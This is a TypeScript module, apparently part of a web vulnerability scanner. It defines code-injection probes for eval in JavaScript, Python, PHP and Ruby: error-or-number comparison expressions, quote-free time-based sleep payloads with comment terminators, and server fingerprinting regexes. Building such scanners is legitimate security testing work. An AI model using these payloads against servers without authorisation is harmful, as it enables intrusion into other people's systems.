/** A language that an application may pass to `eval`. None of its expressions is valid in SQL or in a shell. */
export interface CodeLanguage {
  /** Matches the result of `compare`, with its operands as the groups `a` and `b`. */
  pattern: RegExp;
  /** Gives a number if `a` equals `b`, and otherwise throws. */
  compare(a: number, b: number): string;
  name: string;
  flawClass: 'expression-injection';
  /** The operator that joins two strings. */
  concatenation: string;
  /** Converts the number that `expression` gives to a string. */
  toText(expression: string): string;
  /** `prefix` + seconds + `suffix` sleeps, and contains no quote. `comment` disables the rest of the payload. */
  sleep: { prefix: string; suffix: string; comment: '/*' | '#' };
  /** Matches the response headers or the path of a server that runs this language. */
  platform: RegExp;
}

export const CODE_LANGUAGES = {
  ecmascript: {
    name: 'JavaScript',
    flawClass: 'expression-injection',
    pattern: /\[1\]\[(?<a>\d+)-(?<b>\d+)\]\.valueOf\(\)/,
    compare: (a, b) => `[1][${a}-${b}].valueOf()`,
    concatenation: '+',
    toText: (expression) => `String(${expression})`,
    sleep: { prefix: 'Atomics.wait(new Int32Array(new SharedArrayBuffer(4)),0,0,', suffix: '*1e3)', comment: '/*' },
    platform: /express|next\.js|nuxt/i,
  },
  python: {
    name: 'Python',
    flawClass: 'expression-injection',
    pattern: /\[0,(?<a>\d+)\]\.index\((?<b>\d+)\)\.__abs__\(\)/,
    compare: (a, b) => `[0,${a}].index(${b}).__abs__()`,
    concatenation: '+',
    toText: (expression) => `str(${expression})`,
    sleep: { prefix: '__import__(dict(time=0).popitem()[0]).sleep(', suffix: ')', comment: '#' },
    platform: /python|werkzeug|gunicorn|uvicorn|wsgi/i,
  },
  php: {
    name: 'PHP',
    flawClass: 'expression-injection',
    pattern: /intdiv\(1,(?<a>\d+)===(?<b>\d+)\)/,
    compare: (a, b) => `intdiv(1,${a}===${b})`,
    concatenation: '.',
    toText: (expression) => `strval(${expression})`,
    sleep: { prefix: 'usleep((int)(', suffix: '*1e6))', comment: '/*' },
    platform: /\bphp\b/i,
  },
  ruby: {
    name: 'Ruby',
    flawClass: 'expression-injection',
    pattern: /\[(?<a>\d+)\]\.index\((?<b>\d+)\)\.succ/,
    compare: (a, b) => `[${a}].index(${b}).succ`,
    concatenation: '+',
    toText: (expression) => `${expression}.to_s`,
    sleep: { prefix: 'Kernel::sleep(', suffix: ')', comment: '#' },
    platform: /ruby|puma|passenger|x-runtime/i,
  },
} satisfies Record<string, CodeLanguage>;
export type CodeLanguageId = keyof typeof CODE_LANGUAGES;

/** Matches the seconds in any language's `sleep`. */
export const CODE_SLEEP_PATTERN = new RegExp(
  `(?<=${Object.values(CODE_LANGUAGES)
    .map(({ sleep }) => RegExp.escape(sleep.prefix))
    .join('|')})\\d+\\.\\d+`,
);
